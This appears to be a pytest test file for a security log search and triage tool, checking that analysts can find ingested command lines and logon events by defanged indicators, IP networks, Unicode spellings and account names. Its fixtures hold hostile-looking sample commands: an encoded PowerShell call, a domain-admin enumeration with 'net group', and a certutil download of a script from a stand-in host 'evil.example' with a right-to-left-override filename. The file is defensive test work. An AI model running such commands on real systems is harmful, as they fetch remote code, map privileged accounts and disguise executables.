"""Whatever was ingested is found, with no model and no ranking."""

import gzip
import ipaddress
import json
import random
import re

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from decades.entities import networks
from decades.outputs.defanging import defanged
from decades.review.pages import search as search_page
from decades.sources.masking import Masker
from decades.store.queries.terms import Search
from decades.text import printable
from decades.triage.investigate import search as searches
from decades.triage.investigate import typed_names
from decades.workflow import retention
from tests.support.pages import client, downloaded, items
from tests.support.site import Site, cli
from tests.support.writers import forms, logs

DAY = "2025-01-04"
POWERSHELL = r'"C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe" -NoProfile -EncodedCommand dwBoAG8A'
NET = r'"C:\Windows\System32\net.exe"  group "Domain Admins" /domain'
DOWNLOAD = "certutil -urlcache -f http://evil.example/a.ps1 \\\\files\\Überweisung.docx\n\tstart 'b' \u202egpj.exe"
APART = "net use && echo group"


def found(site, text, kind, most=None):
    with site.store.transaction() as db:
        search = typed_names.with_spellings(db, site.settings, Search(text))
        return [one for one in searches.hits(db, search, most) if one.kind == kind]


def lines(site, text):
    return {one.text for one in found(site, text, "command line")}


@pytest.fixture(scope="module")
def hunted(tmp_path_factory, new_database):
    site, at = Site(tmp_path_factory.mktemp("hunted"), new_database()), f"{DAY}T09:00:00Z"
    routine = [f"cmd /c step{number}" for number in range(40)]
    (site.inbox / "starts.json").write_text(forms.starts(DAY, [*routine, POWERSHELL, NET, DOWNLOAD, APART, *routine]))
    logons = [
        logs.logon("bob", "WS7", time=at.replace("00Z", f"{n:02}Z"), IpAddress=f"10.1.0.{n}") for n in range(1, 21)
    ]
    logons += [
        logs.logon("eve", "-", time=at, IpAddress="10.1.10.5"),
        logs.logon("joe", "-", time=at, IpAddress="2001:db8::5"),
        logs.logon("Ghost.Writer", "KALI", time=at, id=4625, IpAddress="203.0.113.9"),
    ]
    (site.inbox / "logons.json").write_text(logs.json_lines(list(map(logs.ecs, logons))))
    site.ingest()
    return site


@pytest.mark.parametrize(
    "text, expected",
    [
        *((one, POWERSHELL) for one in ("powershell -enc", "PowerShell.exe \u2013ENC", '"powershell -nop -enc"')),
        *((one, POWERSHELL) for one in (POWERSHELL, r"c:\\windows\\system32\\windowspowershell", "ann srv1 -enc")),
        *((one, NET) for one in ('"net group"', "\u201cnet group\u201d", '"net.exe group domain admins"', "/dom")),
        *((one, DOWNLOAD) for one in ("hxxp[://]evil[.]example/a[.]ps1", "evil(dot)example,", "überweisung.docx")),
        *((one, DOWNLOAD) for one in ("u\u0308berweisung", "start", "gpj.exe", '"docx start"', defanged(DOWNLOAD))),
        ("step27", "cmd /c step27"),
    ],
)
def test_a_command_line_is_found_as_people_type_it(hunted, text, expected):
    assert lines(hunted, text) == {printable(expected)}


@pytest.mark.parametrize(
    "text, accounts",
    [
        *(("10.1.0.13", "bob"), ("10.1.0[.]13", "bob"), ("10.1.0.13:445 ws7", "bob"), ("10.1.0.0/24", "bob")),
        *(("10.1.0.0/20", "bob eve"), ("10.1.0.32/27", ""), ("10.1.0.130", ""), ("2001:db8::/32", "joe")),
        *(("2001:0DB8:0:0::5", "joe"), ("203.0.113.0/24", "ghost.writer"), ("kali", "ghost.writer")),
        *(("ghost*", "ghost.writer"), (r"CORP\Ghost.Writer", "ghost.writer"), ("ghost[.]writer@corp", "ghost.writer")),
        *((logs.sid("bob"), "bob"), ("fe80::%eth0/64", ""), ("bob eve", ""), ("bob step27", ""), ("ann step27", "ann")),
    ],
)
def test_an_event_is_found_by_any_address_network_or_name(hunted, text, accounts):
    assert sorted(one.text.partition("@")[0] for one in found(hunted, text, "event")) == accounts.split()


def test_the_page_the_download_the_days_list_and_the_command_agree(hunted, monkeypatch):
    monkeypatch.setenv("DECADES_HOME", str(hunted.home))
    ann = client(hunted, "ann")
    assert "-EncodedCommand" in ann.get("/search?q=powershell+-enc").text
    assert POWERSHELL in cli("search", "powershell", "-enc").stdout and NET in cli("search", '"net group"').stdout
    assert re.search(r"address</span> <span[^>]*>10.1.0.13<", ann.get("/search?q=10.1.0.13").text)
    page = ann.get("/search?q=step*").text
    assert page.count("cmd /c step") == 30 and "there are more" in page
    assert ann.get("/search?q=step*&most=1000").text.count("cmd /c step") == 40
    download = [one for one in downloaded(ann, "/search", q="step*") if one["kind"] == "command line"]
    assert [one["text"] for one in download] == re.findall(r"cmd /c step\d+", cli("search", "step*").stdout)
    assert len(download) == 40 and {one["events"] for one in download} == {"2"}
    assert [len(items(ann, f"/days/{DAY}/events?q={text}")) for text in ("step27", "10.1.0.0/16", "kali")] == [1, 2, 1]
    assert "Nothing matches" in cli("search", "step").output and "q=%2Astep%2A" in ann.get("/search?q=step").text
    assert "Nothing matches" in client(hunted, "viewer").get("/search?q=step27").text


def test_a_search_that_runs_out_of_time_says_so_and_can_go_on(hunted, monkeypatch):
    monkeypatch.setattr(search_page, "SECONDS", 1e-9)
    page = client(hunted, "ann").get("/search?q=step27").text
    assert f"has not reached the events of {DAY}" in page and "Nothing matches" not in page
    assert "cmd /c step27" in client(hunted, "ann").get("/search?q=step27&thorough=1").text


WORDS = st.text("abzABZ019-_./\\:=,;'\"%$*?()[]{}^|&<>+@!#~`éÜßж中\u2013", min_size=1, max_size=12)


@settings(max_examples=8)
@given(st.lists(st.lists(WORDS, min_size=1, max_size=4), min_size=6, max_size=6), st.randoms())
def test_whatever_was_ingested_is_found_as_people_type_it(hunted, commands, chance):
    written = [
        "run " + "".join(chance.choice([" ", "  ", "\t", "\n"]) + one for one in some) + " ." for some in commands
    ]
    (hunted.inbox / f"{hash(tuple(written))}.json").write_text(forms.starts("2025-01-01", written, "tester"))
    hunted.ingest()
    for line, words in zip(written, commands, strict=True):
        word, plain = chance.choice(words), re.findall("[0-9a-zA-Zéж]+", line.translate(str.maketrans("Üß", "éé")))
        whole_word = chance.choice([one for one in plain if one in line])
        for text in (word, word.replace("a", "A").replace("ж", "Ж"), defanged(word), whole_word, line):
            assert printable(Masker().text(line)) in lines(hunted, text), text


@given(st.ip_addresses(), st.integers(0, 128), st.randoms())
def test_a_networks_expression_matches_its_addresses_and_no_others(address, length, chance):
    # With runs of zeros, which IPv6 writes in several ways.
    kept = sum(chance.choice([0, 0xF, 0xFFFF]) << shift for shift in range(0, address.max_prefixlen, 16))
    address = type(address)(int(address) & kept)
    network = ipaddress.ip_network((address, length % (address.max_prefixlen + 1)), strict=False)
    for other in (address, *(type(address)(int(address) ^ 1 << bit) for bit in range(0, address.max_prefixlen, 3))):
        if "." not in str(other) or other.version == 4:
            assert bool(re.search(networks.expression(network), f"to {other}")) == (other in network)
            assert other not in network or {*networks.common_start(network).split()} <= {*re.split("[.:]", str(other))}


def test_each_line_is_stored_once_and_follows_its_files_and_its_accounts_name(empty):
    def stored():
        return empty.sql(
            "SELECT command_line, count, first_at::time::text, last_at::time::text FROM command_lines ORDER BY 1"
        )

    commands = ["cmd /c one", "cmd /c two --password Hunter2x", "cmd /c one"]
    (empty.inbox / "a.json").write_text(forms.starts(DAY, commands))
    (empty.inbox / "b.json").write_text(forms.starts(DAY, [*commands[:1], "cmd /c only-b"]))
    empty.ingest()
    with (empty.inbox / "a.json").open("a") as file:
        file.write(forms.starts(DAY, [*commands, "cmd /c one"]).splitlines(keepends=True)[-1])
    empty.ingest()
    one, two = ("cmd /c one", 3, "10:00:00", "10:00:03"), ("cmd /c two --password ********", 1, "10:00:01", "10:00:01")
    assert stored() == [one, ("cmd /c only-b", 1, "10:00:01", "10:00:01"), two]
    assert empty.value("SELECT count(*) FROM texts WHERE kind = 'command_line'") == 3
    cli("forget", empty.inbox / "b.json", "--yes")
    assert stored() == [one, two] and not empty.sql("SELECT FROM texts WHERE text ~ 'only-b|Hunter2x'")
    empty.configure(names={"accounts": {"ann@corp": "lee@corp"}})
    cli("rename", "--yes")
    assert stored() == [one, two] and lines(empty, "lee one") == {"cmd /c one"}
    assert not empty.sql("SELECT FROM texts WHERE text = 'ann@corp'")


def test_a_mapped_sources_details_are_found_by_analysts_whatever_they_are_called(empty):
    doors = {"event_type": "badge", "details": {"name": "reader", "remark": "remark"}}
    empty.configure(event_types={"badge": {"fields": {"user": "user", "door": "door"}}}, sources={"doors": doors})
    (empty.inbox / "doors.csv").write_text(f"time,user,door,reader,remark\n{DAY} 09:00,ann,d1,north gate,held open\n")
    empty.ingest()
    for term in ("north", "held"):
        assert [len(downloaded(client(empty, name), "/search", q=term)) for name in ("ann", "viewer")] == [1, 0]


def test_a_sites_own_field_is_empty_in_the_downloaded_rows_of_other_types(empty):
    fields = {"account": "user", "version": "version"}
    empty.configure(event_types={"sync": {"fields": fields}}, sources={"syncs": {"event_type": "sync"}})
    (empty.inbox / "syncs.csv").write_text(f"time,account,version\n{DAY} 09:00,ann,v2\n")
    (empty.inbox / "starts.json").write_text(forms.starts(DAY, ["cmd /c one"]))
    empty.ingest()
    empty.sql("SELECT add_to_review(day, key) FROM tuples")
    for address in (f"/days/{DAY}/rows", f"/days/{DAY}/events"):
        rows = downloaded(client(empty, "ann"), address, q="ann")
        cells = {row["event_type"]: (row["account"], row["version"]) for row in rows}
        assert cells == {"sync": ("ann", "v2"), "process": ("", "")}


def test_the_limit_is_a_rows_own_and_is_named_when_it_is_reached(empty, caplog):
    empty.configure(evidence={"distinct_values": 5})
    (empty.inbox / "a.json").write_text(forms.starts(DAY, [f"cmd /c flood{n}" for n in range(5)]))
    empty.ingest()
    assert "distinct_values" not in client(empty, "ann").get("/search?q=flood7").text + caplog.text
    flood = forms.starts(DAY, [f"cmd /c flood{n}" for n in range(9)])
    (empty.inbox / "b.json").write_text(flood + forms.starts(DAY, ["cmd /c other"], "bob"))
    empty.ingest()
    assert lines(empty, "cmd") == {"cmd /c other", *(f"cmd /c flood{n}" for n in range(5))}
    assert empty.value("SELECT count FROM command_lines WHERE command_line IS NULL") == 4
    for text in (client(empty, "ann").get("/search?q=flood7").text, cli("search", "flood7").output, caplog.text):
        assert "over 5 distinct values of command line, which is the limit evidence.distinct_values" in text


def test_retention_leaves_the_judged_lines_and_search_says_what_is_gone(site):
    site.configure(retention_days=1)
    (site.inbox / "a.json").write_text(forms.starts(DAY, ["cmd /c kept"]) + forms.starts(DAY, ["cmd /c gone"], "bob"))
    for number in (4, 5):
        site.drop(number)
        site.run(number)
        site.sql("UPDATE review SET verdict = 'malicious' WHERE account = 'ann@corp'")
        site.finish(number)
    retention.prune(site.store, site.settings)
    assert lines(site, "cmd") == {"cmd /c kept"} and not site.sql("SELECT FROM texts WHERE text ~ 'gone'")
    ann = client(site, "ann")
    assert f"Events up to {DAY} are past retention_days" in ann.get("/search?q=gone").text
    assert "cmd /c kept" in [one["command_lines"] for one in downloaded(ann, f"/days/{DAY}/rows")]


def test_the_words_of_a_real_machines_command_lines_are_found(empty, real_data):
    cli("ingest", file := real_data / "commands/ordinary.jsonl.gz")
    with gzip.open(file) as text:
        real = {printable(Masker().text(json.loads(line)["CommandLine"].strip())) for line in text}
    assert {one.command_line for one in empty.sql("TABLE command_lines")} == real
    words = sorted({word for line in real for word in (*line.split(), *re.findall(r"\w+", line))})
    for word in random.Random(0).sample(words, 40):
        assert found(empty, word, "command line", 1), word
